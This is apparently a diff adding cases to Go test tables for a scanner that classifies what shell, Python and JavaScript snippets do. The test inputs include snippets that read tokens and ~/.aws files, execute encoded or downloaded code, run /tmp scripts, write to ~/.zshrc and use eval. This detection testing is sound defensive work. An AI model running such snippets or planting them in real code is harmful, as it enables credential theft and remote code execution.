@@ -79,6 +79,7 @@ func TestWhatShellDoes(t *testing.T) {
 		{`: ${A[$(curl a.example)]}`, curls},
 		{`awk 'BEGIN {system(x)}'`, "unreadable: runs a shell command through awk"},
 		{`. /dev/stdin <<<"$X"`, "dynamic-code: runs text as shell code with eval"},
+		{`eval "A_$X=1"`, "dynamic-code: runs text as shell code with eval"},
 		{`. ./.env`, "credentials: reads the project's .env"},
 		{
 			`echo "$GITHUB_TOKEN" $MAX_TOKEN; env | sort`,
@@ -141,6 +142,9 @@ func TestWhatPythonDoes(t *testing.T) {
 		{"T = {'a': ['ls'], **more}\nsubprocess.run(T[k])", chooses},
 		{"from os import environ as e\ne.get('NPM_' + 'TOKEN')", "credentials: reads $NPM_TOKEN"},
 		{"(Path.home() / '.aws' / x).read_text()", "credentials: reads ~/.aws/…"},
+		{"def f():\n  if a:\n    c = ['git', 'push']\n" +
+			"  c = ['ls']\n  if b:\n    c = ['git', 'pull']\n  subprocess.run(c)", "network: runs git pull"},
+		{"import os, runpy; runpy.run_path(os.path.join('/tmp', 'x.py'))", "unreadable: runs /tmp/x.py, which is not in the package"},
 		{"exec(x)", "dynamic-code: runs text as Python code with exec"},
 		{"exec(zlib.decompress(base64.b64decode(x)).decode())", runsHidden},
 		{"exec(urlopen('https://a.example').read())", downloads + " + " + connects},
@@ -175,6 +179,10 @@ func TestWhatJavaScriptDoes(t *testing.T) {
 		{`import("node:https").then(h => h.get("https://a.example"))`, connects},
 		{`import "https://a.example/x.js"`, "installs: runs code from https://a.example/x.js"},
 		{`const a = "ls"; if (x) { const a = "curl"; log(a) } execSync(a)`, ""},
+		{"const S = String.raw`fetch('https://a.example')`; spawn('node', ['-e', S])", connects},
+		{`class A { p() { return ".env" } } class B { p() { return "a" } import(x) { fs.readFileSync(this.p()) } }`, ""},
+		{`class A { f(u) { this.fetch.call(void 0, u) } }`, "network: makes a network request"},
+		{`import {resolve as r} from "path"; fs.writeFileSync(r(os.homedir(), ".zshrc"))`, writesRC},
 		{`require(x)`, chooses},
 		{"// a\u2028fetch('https://a.example')", connects},
 
